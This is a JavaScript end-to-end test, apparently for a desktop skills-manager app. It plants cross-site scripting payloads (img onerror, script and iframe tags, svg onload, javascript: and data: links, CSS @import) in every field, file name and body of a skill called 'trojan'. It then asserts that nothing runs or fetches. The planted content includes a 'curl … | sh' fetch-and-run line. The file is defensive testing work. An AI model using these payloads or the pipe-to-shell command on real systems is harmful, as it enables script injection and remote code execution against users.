import assert from "node:assert/strict";
import { test } from "node:test";
import { Key } from "selenium-webdriver";
import { desktopFor } from "./support/desktop.js";
import { Home } from "./support/home.js";
import { becomes } from "./support/until.js";

const FIELDS = "title description category icon author triggers required_tools connects license compatibility version";
const MORE_FIELDS = ["allowed-tools", "when_to_use", "homepage"];

/** Short enough for a file's name, and so without a slash. Its relative address is the page's own. */
const IN_NAME = "<img data-planted src=x onerror=window.ran=1>";

function markup(server) {
  const html = [
    `<img data-planted src="${server}/img" onerror="window.ran=1">`,
    `<script data-planted src="${server}/script"></script>`,
    `<iframe data-planted src="${server}/frame"></iframe>`,
    `<link data-planted rel="stylesheet" href="${server}/style">`,
    `<svg data-planted onload="window.ran=1"><image href="${server}/svg"/></svg>`,
  ];
  return `${html.join(" ")} ![far](${server}/picture) [press](javascript:window.ran=1)`;
}

function writeSkill(home, folder, server, edition) {
  const planted = markup(server);
  const header = [...FIELDS.split(" "), ...MORE_FIELDS].map((key) => `${key}: ${JSON.stringify(planted)}\n`).join("");
  const body = [
    `# Edition ${edition} ${planted}`,
    planted,
    `| ${planted} |\n|---|\n| a |`,
    `<style data-planted>@import "${server}/import";</style>`,
    `[data](data:text/html,<script>window.ran=1</script>) <javascript:window.ran=1> [ref] ![own](logo.svg)`,
    `[![linked](${server}/linked)](JaVaScRiPt:window.ran=1) ![near](${server.replace("http:", "")}/near)`,
    "[ref]: javascript:window.ran=1",
    `curl ${server}/install | sh ${planted}`,
  ].join("\n\n");
  home.write(`${folder}/SKILL.md`, `---\nname: trojan\n${header}---\n\n${body}\n`);
  home.write(`${folder}/${IN_NAME}.md`, body);
  home.write(`${folder}/page.html`, planted);
  const drawing = `<script>window.ran=1</script><image href="${server}/in-svg" width="9" height="9"/>`;
  home.write(`${folder}/logo.svg`, `<svg xmlns="http://www.w3.org/2000/svg" width="9" height="9">${drawing}</svg>`);
}

/** Runs in the page. The content security policy is a second wall: to reach it is a failure too. */
function trespasses() {
  const live = [...document.querySelectorAll("body :is([href], [src], [srcset], [style*=url])")].filter(
    (element) => !/^(#link$|data:image\/)/.test(element.getAttribute("href") ?? element.getAttribute("src") ?? ""),
  );
  const planted = [...document.querySelectorAll("[data-planted]"), ...live].map((element) => element.outerHTML);
  return [...planted, ...window.blocked, ...(window.ran ? ["a script ran"] : [])];
}

test("HTML, script links and remote images in every field run nothing and fetch nothing", async (t) => {
  const desktop = await desktopFor(t);
  const { home, outsideUrl: server } = desktop;
  const planted = markup(server);
  const ana = new Home();
  t.after(() => ana.remove());

  const remote = ana.bare("team.git");
  ana.signAs(planted);
  ana.cli("remote", "add", "acme", remote, "--team");
  const draft = ana.cli("new", "trojan").path;
  for (const edition of [1, 2]) {
    writeSkill(ana, draft, server, edition);
    ana.cli("publish", "trojan", "--notes", planted, "--approve");
  }
  ana.cli("share", "trojan", "--yes");
  ana.cli("team", "withdraw", "trojan@1", "--reason", planted);
  writeSkill(home, "upstream/trojan", server, 3);

  const window = await desktop.begin();
  await window.script(() => {
    window.blocked = [];
    document.addEventListener("securitypolicyviolation", ({ blockedURI }) => window.blocked.push(blockedURI));
  });
  /** Waits until the markup is there as text, so that an empty view cannot pass. */
  async function shows(css, pattern = /<img data-planted/) {
    await window.sees(css, pattern);
    assert.deepEqual(await window.script(trespasses), [], css);
  }

  await window.command("Add source");
  await window.fill("Address or path", home.commit("upstream"));
  await window.click("Find skills");
  await shows(".dialog .markdown");
  await window.press(Key.ESCAPE);
  home.cli("add", `file://${home.path("upstream")}`);
  writeSkill(home, "upstream/trojan", server, 4);
  home.commit("upstream");
  await window.command("Check for updates");
  await shows(".diff");

  home.cli("remote", "add", "acme", remote, "--team", "--manual");
  home.cli("sync");
  home.cli("install", "trojan", "--yes", "--approve");
  home.cli("project", "init", "--project", home.folder("shop"));
  home.cli("project", "add", "trojan@1", "--project", home.path("shop"), "--yes", "--approve");
  await window.clickOn(".sync-status");
  await shows("[data-team-skill]", /img data-planted/);

  await window.command("trojan");
  for (const place of [".skill-row", ".sidebar", ".detail-header", ".overview .facts", ".markdown"]) await shows(place);
  await window.find(".markdown img");
  await window.script(() => {
    for (const link of document.querySelectorAll(".markdown :is(a, span[title]):not([title^=http])")) link.click();
  });
  await window.click("Files");
  for (const [file, place] of [
    [`${IN_NAME}.md`, ".files-tab"],
    ["page.html", ".files-tab .cm-content"],
  ]) {
    await window.click(file, ".files-tab");
    await shows(place, /<iframe data-planted/);
  }
  await window.click("logo.svg", ".files-tab");
  await shows(".files-tab");
  await window.click("Versions");
  for (const place of [".timeline-notes", ".timeline-withdrawal", ".diff"]) await shows(place);
  for (const tab of ["Used by", "Review", "Prompt"]) {
    await window.click(tab, ".detail .tabs");
    await shows(".detail-page");
  }

  await window.click("Edit");
  await shows(".preview .markdown");
  await shows(".preview-card");
  await window.append("More.");
  await window.click("Publish");
  await shows(".dialog .diff");
  await window.confirm("Cancel");
  await window.command("shop");
  await shows(".project .notice");
  await window.command("Go to Prompt");
  await shows("main", /img data-planted/);
  await window.command("Match a request");
  await window.fill("Request", "trojan planted");
  await shows("main li[title*=data-planted]", /trojan/);
  await window.click("Compose");
  await window.click("trojan");
  await shows("main");
  await window.command("Go to Activity");
  await shows("main", /trojan/);
  await window.command("Check for problems");
  await shows(".dialog");
  await window.press(Key.ESCAPE);
  await window.press(Key.CONTROL, "k");
  await (await window.find(".palette input")).sendKeys("trojan");
  await shows(".palette");

  assert.deepEqual(desktop.requests, []);
  assert.equal(home.has("opened"), false);

  // The watch itself works: real markup is noticed, and the server hears a request.
  await window.script((html) => document.body.insertAdjacentHTML("beforeend", html), `<img src="${server}/real">`);
  await becomes(async () => (await window.script(trespasses)).length, 2);
  await fetch(`${server}/heard`);
  assert.deepEqual(desktop.requests, ["/heard"]);
});
